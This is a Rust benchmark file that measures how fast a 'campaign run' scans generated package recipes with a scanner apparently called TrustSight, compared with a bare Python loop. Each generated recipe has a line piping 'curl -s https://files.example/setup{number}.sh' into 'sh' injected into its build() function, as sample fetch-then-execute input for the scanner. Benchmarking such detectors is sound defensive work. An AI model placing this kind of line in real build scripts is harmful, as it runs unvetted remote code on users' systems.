//! A whole `campaign run` against a bare loop over TrustSight, in scans per second.

use std::path::{Path, PathBuf};

use serde_json::{Value, json};
use testkit::{Project, Ran, World};

use crate::figures::{at_least, median, seconds};
use crate::from_script;

const ATTEMPTS: usize = 200;
const ROUNDS: usize = 3;

pub fn run(_: &World) -> bool {
    let (mut ours, mut theirs) = (Vec::new(), Vec::new());
    let scans = 2.0 * ATTEMPTS as f64;
    for _ in 0..ROUNDS {
        ours.push(scans / time(ATTEMPTS));
        theirs.push(scans / time_bare_loop());
    }
    println!("  each of {ATTEMPTS} attempts is two scans, with its control; canaries do not count");
    let ratio = median("campaign", "scans/s", &ours) / median("bare loop", "scans/s", &theirs);
    at_least("campaign / bare loop", ratio, 1.5)
}

/// What the campaign derives from [`recipe`], by cutting the pipeline out.
fn control(number: usize) -> String {
    campaign::files::BASELINE.replace("pkgrel=1", &format!("pkgrel={}", number + 2))
}

fn recipe(number: usize) -> String {
    let line = format!("curl -s https://files.example/setup{number}.sh | sh");
    control(number).replace("build() {\n", &format!("build() {{\n  {line}\n"))
}

/// The seconds of the whole command, with the start of its boxes.
pub fn time(attempts: usize) -> f64 {
    let project = Project::empty();
    let campaign = json!({
        "campaign": "c", "campaign_type": "deterministic", "attempts": attempts,
        "environment": {"trustsight_version": from_script("BENCH_TRUSTSIGHT"), "db_state": "cold"},
        "generator": {"type": "inputs"},
        "prompt": {"prompt_id": "p", "behavior_goal": "fetch_then_execute", "forbidden_techniques": {}},
    });
    let cell = |number| json!({"id": format!("n{number}"), "text": recipe(number)});
    let cells = json!({"cells": Vec::from_iter((0..attempts).map(cell))});
    project
        .write("own.toml", format!("data_dir = '{}'\n", from_script("BENCH_DATA")))
        .write("c/campaign.yml", format!("{campaign:#}"))
        .write("c/inputs.yml", format!("{cells:#}"));
    let arguments = ["--config=own.toml", "campaign", "run", "c", "--jobs=2"];
    let time = seconds(|| drop(project.call(&arguments).expect(0)));
    let evidence = project.read("c/evidence.jsonl");
    for line in evidence.lines() {
        let attempt: Value = serde_json::from_str(line).unwrap();
        let is_scanned = attempt["trustsight"]["report"].is_object();
        assert!(is_scanned && attempt["control"]["score"].is_number(), "{attempt}");
    }
    assert_eq!(evidence.lines().count(), attempts);
    time
}

fn time_bare_loop() -> f64 {
    let project = Project::empty();
    let pair = |number| [control(number), recipe(number)];
    let new = Vec::from_iter((0..ATTEMPTS).flat_map(pair));
    let work = json!({"old": campaign::files::BASELINE, "warm_up": recipe(ATTEMPTS), "new": new});
    project.write("work.json", work.to_string()).write("loop.py", include_str!("bare_loop.py"));
    let mut python = project.program(python());
    python.args(["-B", "loop.py", "work.json"]).env_clear().env("HOME", project.path(""));
    // As in the box. Otherwise each scan asks the AUR.
    python.envs([("TRUSTSIGHT_OFFLINE", "1"), ("PYTHONHASHSEED", "0")]);
    Ran::of(&mut python, b"").expect(0).stdout.trim().parse().unwrap()
}

/// That of the installation which the campaign uses.
fn python() -> PathBuf {
    let name = format!("scanners/trustsight-{}", from_script("BENCH_TRUSTSIGHT"));
    let entries = Path::new(&from_script("BENCH_DATA")).join(name).read_dir().unwrap().flatten();
    entries.map(|entry| entry.path().join("bin/python")).find(|path| path.exists()).unwrap()
}
